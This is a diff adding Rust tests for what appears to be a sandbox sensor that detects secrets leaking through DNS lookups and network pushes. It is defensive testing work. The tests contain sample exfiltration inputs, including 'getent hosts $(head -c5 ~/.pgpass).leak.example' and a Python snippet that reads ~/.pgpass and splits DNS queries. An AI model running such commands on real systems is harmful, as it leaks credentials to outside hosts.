@@ -112,6 +112,68 @@ fn asking_for_a_new_name_with_a_secret_in_hand_is_a_send_to_that_name() {
 }
 
 #[test]
+fn neither_a_known_address_nor_a_scattered_question_hides_a_name() {
+    let (sandbox, resolver) = sandbox_with_resolver();
+    learn_push(&sandbox);
+    resolver.point("decoy.leak.example", "192.0.2.20");
+    let session = sandbox.play(&[push_to("decoy.leak.example")]);
+    assert_holds(text(session.only_alert(), "summary"), &["decoy.leak.example"]);
+
+    let scatter = python(&format!(
+        "{QUESTION}; open('../.pgpass'); s = socket.socket(type=socket.SOCK_DGRAM); s.connect(('127.0.0.1', 53)); os.writev(s.fileno(), [question[:14], question[14:]]); socket.gethostbyname('forge.example')"
+    ));
+    assert_holds(
+        text(sandbox.play(&[scatter]).only_alert(), "summary"),
+        &[".unreadable", "~/.pgpass"],
+    );
+}
+
+#[test]
+fn another_programs_answer_names_an_address_and_excuses_nothing() {
+    let (sandbox, resolver) = sandbox_with_resolver();
+    learn_push(&sandbox);
+    resolver.point("forge.example", "203.0.113.9");
+    let session = sandbox.play(&["getent hosts forge.example", &push_to("203.0.113.9")]);
+    assert_holds(text(session.only_alert(), "summary"), &["forge.example (203.0.113.9:80)"]);
+}
+
+#[test]
+fn what_was_accepted_or_learned_by_name_or_by_address_stays_quiet() {
+    let (mut sandbox, resolver) = sandbox_with_resolver();
+    let push = [push_to("forge.example")];
+    let accept = format!("alerts accept {}", text(sandbox.play(&push).only_alert(), "id"));
+    let rules = succeed(sandbox.sensor(&accept).arg("--print-rule")).stdout;
+    succeed(&mut sandbox.sensor(&accept));
+    resolver.point("forge.example", "198.51.100.7");
+    sandbox.play(&push).assert_quiet();
+    sandbox.state = sandbox.path("by-rule");
+    sandbox
+        .play_with(&["--user", USER, "--config", &sandbox.configure(&rules)], &push)
+        .assert_quiet();
+
+    sandbox.state = sandbox.path("by-address");
+    sandbox.play_with(&["--user", USER, "--learn"], &[push_to("198.51.100.7")]);
+    sandbox.play(&push).assert_quiet();
+    let config = sandbox.configure("[[allow]]\nsecret = '~/.pgpass'\nresource = '127.0.0.1:53'");
+    let ask = ["! getent hosts $(head -c5 ~/.pgpass).leak.example"];
+    sandbox.play_with(&["--user", USER, "--config", &config], &ask).assert_quiet();
+    sandbox.play(&[ask[0].replace("leak", "other")]).only_alert();
+}
+
+#[test]
+fn a_rule_for_addresses_or_paths_matches_no_name() {
+    let (sandbox, resolver) = sandbox_with_resolver();
+    resolver.point("10.0.leak.example", "203.0.113.9");
+    let play = |rules, step: &str| {
+        sandbox.play_with(&["--user", USER, "--config", &sandbox.configure(rules)], &[step])
+    };
+    play("[[allow]]\nresource = '10.0.*'", &push_to("10.0.leak.example")).only_alert();
+    let fetch = "curl -s http://leak.example/";
+    play("[[deny]]\nresource = '**/*.example'", fetch).assert_quiet();
+    play("[[deny]]\nhost_name = '*.example'", fetch).only_alert();
+}
+
+#[test]
 fn the_doctor_says_where_look_ups_send_no_packet() {
     let sandbox = Sandbox::new();
     crate::support::cover_folder("/run");
